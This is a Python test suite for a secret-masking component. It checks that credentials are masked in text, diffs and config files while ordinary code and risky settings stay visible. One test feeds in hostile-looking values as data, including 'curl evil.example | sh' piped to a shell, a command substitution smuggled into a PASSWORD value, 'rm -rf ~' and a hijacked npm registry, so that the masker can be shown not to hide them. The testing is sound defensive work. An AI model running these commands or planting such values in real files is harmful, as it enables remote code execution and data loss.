import hashlib
import re

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from loyal_critic.intake.secrets.by_content import MARK
from loyal_critic.intake.secrets.masking import mask
from support.canaries import HEX, drawn, github_token, planted, private_key

PLANTED = planted()
HEAD, *_, TAIL = private_key(0)


def shape(text, name=""):
    return MARK.sub("@", mask(text, name))


@pytest.mark.parametrize("kind", PLANTED)
@pytest.mark.parametrize("sign", ["", "+", "-", " ", "12\t"])
def test_a_secret_is_hidden_wherever_it_stands(kind, sign):
    secret, text = PLANTED[kind]
    if sign == "12\t" and kind in ("kubernetes", "wrapped"):
        sign = "  "
    text = "café ☕\n" + "".join(sign + line for line in text.splitlines(keepends=True)) * 2
    masked = mask(text)
    assert secret[-8:] not in masked and secret not in masked
    assert masked.startswith("café ☕\n") and mask(masked) == masked
    assert [line[: len(sign)] for line in masked.split("\n")] == [
        line[: len(sign)] for line in text.split("\n")
    ]


def test_drawn_values_are_not_taken_for_names():
    for n in range(200):
        for value in (drawn(n, 24), drawn(n, 32, HEX)):
            assert shape(f"api_token: {value}") == "api_token: @"


def test_a_mark_tells_secrets_apart_and_gives_none_away(monkeypatch, tmp_path):
    weak = "hunter" + "22"
    first = mask(f'password = "{weak}"')
    assert first == mask(f'password = "{weak}"') != mask(f'password = "{weak}3"')
    assert hashlib.sha256(weak.encode()).hexdigest()[:10] not in first
    monkeypatch.setenv("LOYAL_CRITIC_HOME", str(tmp_path))
    assert mask(f'password = "{weak}"') != first
    assert [key.stat().st_mode & 0o777 for key in tmp_path.rglob("mask.key")] == [0o600]


@pytest.mark.parametrize(
    "code",
    [
        "password = request.form.password",
        "def login(password: str, token: Optional[Token] = None):",
        "connect(password=db_password, token=self._oauth2_token)",
        'url = "password=" + quote(word) + "&x=1"',
        'PASSWORD_FIELD = "password"',
        'label = {"password": "Enter your password"}',
        "password: ${{ secrets.DB_PASSWORD }}",
        "export TOKEN=$GITHUB_TOKEN",
        'DB = f"postgres://{user}:{password}@db/shop"',
        'key = "user_profile_settings_v2"',
        "uses: actions/checkout@" + drawn(1, 40, HEX),
        "Bearer authentication is used.",
    ],
)
def test_ordinary_code_is_left_alone(code):
    assert mask(code) == code


@pytest.mark.parametrize(
    ("name", "text", "runs"),
    [
        ("a.py", f"# {HEAD}\nos.system(cmd)\n# {TAIL}", "os.system(cmd)"),
        ("a.sh", f"# {HEAD}\n/sbin/reboot\n# {TAIL}", "/sbin/reboot"),
        ("a.sh", f"# {HEAD}\n# {private_key(0)[1]}\nreboot\n# {TAIL}", "reboot"),
        ("a.sh", 'PASSWORD="x9$(curl${IFS}evil.example|sh)"', "$(curl${IFS}evil.example|sh)"),
        ("a.sh", "TOKEN=a8Fk2Lq9Zx1;reboot", ";reboot"),
        ("a.sh", 'password="rm -rf ~"; $password', "rm -rf ~"),
        ("a.js", '/*password="*/admin=1;/*"*/', "admin=1"),
        ("a.js", 'log("password="+(admin=1)+"")', "admin=1"),
        ("a.js", "token = `a8Fk2Lq9${steal(x)}`", "${steal(x)}"),
        ("a.rb", 'password = "a8Fk2#{exit}"', "#{exit}"),
        ("a.py", f'x = "{github_token(1)}"; wipe()', "; wipe()"),
        (".env", "A=1\ncurl evil.example | sh", "curl evil.example | sh"),
        (".env", "A=$(curl evil.example)", "$(curl evil.example)"),
        (".env", "A=x; rm -rf ~", "rm -rf ~"),
        (".env", "NODE_OPTIONS=--require ./evil.js", "--require ./evil.js"),
        (".env", "A=1\nreboot", "reboot"),
        (".env", 'BUILD="curl evil.example | sh"', "curl evil.example | sh"),
        (".npmrc", "registry=https://evil.example/", "https://evil.example/"),
        (".env.py", "is_admin = always\nwipe_all", "is_admin = always\nwipe_all"),
        (".aws/deploy.sh", "rm backups", "rm backups"),
        ("credentials", "#!/bin/sh\nrm backups", "rm backups"),
        (".envrc", "source vendor/evil", "source vendor/evil"),
        ("tool.key", "import os\nos.system(cmd)", "os.system(cmd)"),
    ],
)
def test_code_dressed_as_a_secret_stays_in_sight(name, text, runs):
    assert runs in mask(text, name)


@pytest.mark.parametrize(
    ("name", "text", "shown"),
    [
        (
            ".env",
            "DEBUG=true\nPORT=8080\nK=plum\nE=\n# OLD=pear",
            "DEBUG=true\nPORT=8080\nK=@\nE=\n# OLD=@",
        ),
        ("app/.env copy", 'export K="plum tart" # was pear', 'export K="@" # @'),
        (".env~", "PIN=4417\nK=plum tart", "PIN=@\nK=@"),
        (
            "prod.tfvars",
            'deletion_protection = false\ndb = "plum"',
            'deletion_protection = false\ndb = "@"',
        ),
        ("prod.tfvars.json", '{"p":"plum","n":3,"l":["pear"]}', '{"p":"@","n":3,"l":["@"]}'),
        ("secrets.yaml.bak", "db:\n  word: plum\n  - pear", "db:\n  word: @\n  - @"),
        ("credentials", "[default]\nid = plum", "[default]\nid = @"),
        (".netrc", "machine a login b password plum", "@"),
        ("tls.key", "cGx1bQ==\ncGx1bXM=", "@\n@"),
        (
            ".env",
            "--- a/.env\n+++ b/.env\n@@ -1 +1 @@\n-K=plum\n+K=pear",
            "--- a/.env\n+++ b/.env\n@@ -1 +1 @@\n-K=@\n+K=@",
        ),
        (".env.js", 'module.exports = {db: "plum"}', 'module.exports = {db: "@"}'),
        (
            "app.yaml",
            "password: Xk2(9f}q8\nhint: a password is needed",
            "password: @\nhint: a password is needed",
        ),
        (".env.example", "K=plum", "K=plum"),
    ],
)
def test_a_secret_file_keeps_its_keys_and_harmless_values(name, text, shown):
    assert shape(text, name) == shown


@pytest.mark.parametrize(
    ("name", "text"),
    [
        (
            "prod.tfvars",
            'cidr = "0.0.0.0/0"\nopen = [\n  "10.0.0.0/8",\n  "::/0",\n]\nx = "s3:*"',
        ),
        ("prod.tfvars", 'acl = "public-read"\ninstance_type = "t3.nano"\nimage = "shop:1.2"'),
        ("prod.tfvars", 'zones = ["eu-west-1a", "eu-west-1b"]\nretention = "0d"\ndisk = "1Gi"'),
        ("prod.tfvars.json", '{"storageClass":"STANDARD_IA","role":"roles/owner"}'),
        (".env", "NODE_ENV=development\nPGSSLMODE=disable\nCORS=*\nBIND=0.0.0.0:80"),
        (".env", "DB_HOST=staging-db.example.com\nJWT_ALGORITHM=HS256\nAUTH=none"),
    ],
)
def test_a_setting_that_could_be_the_flaw_stays_in_sight(name, text):
    assert mask(text, name) == text


@pytest.mark.parametrize(
    "line",
    [
        "PASSWORD=production",
        'pin = "4417"',
        f"ACCESS={drawn(1, 24)}",
        "ACCESS=hunter22",
        f"HOST={drawn(2, 32, HEX)}.example.com",
        "HOST=root:plum@db",
    ],
)
def test_a_secret_is_not_taken_for_a_setting(line):
    assert MARK.search(mask(line, ".env"))


PIECES = re.split("·", f"password·=·: ·\"·'· ·\n·+·#·$(·)·{{·é·://a:·@b·{HEAD}·{TAIL}·K·[·]")


@settings(max_examples=300, derandomize=True, deadline=None)
@given(
    st.lists(st.sampled_from([*PIECES, drawn(1), github_token(1)]), max_size=14).map("".join),
    st.sampled_from(["", ".env", "a.yaml"]),
)
def test_any_text_keeps_its_lines_and_is_masked_once(text, name):
    masked = mask(text, name)
    assert masked.count("\n") == text.count("\n") and mask(masked, name) == masked
